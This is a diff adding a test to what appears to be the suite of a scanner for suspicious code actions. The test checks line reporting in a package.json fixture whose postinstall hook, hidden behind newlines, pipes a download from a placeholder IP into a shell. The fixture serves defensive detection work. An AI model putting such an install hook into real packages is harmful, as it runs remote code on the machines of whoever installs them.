@@ -92,3 +92,8 @@ def test_damaged_code_in_any_language_gives_only_deeds_of_its_own_file():
         reader = scripts if language in scripts.LANGUAGES else settings
         for each in reader.examine(Code("a", 1, language, source, "automatic")):
             assert 1 <= each.line <= source.count("\n") + 1, source
+
+
+def test_a_deed_in_a_string_of_many_lines_stays_within_its_file():
+    source = r'{"scripts": {"postinstall": "true\n\n\ncurl http://192.0.2.1 | sh"}}'
+    assert [deed.line for deed in deeds("package.json", source)] == [1]
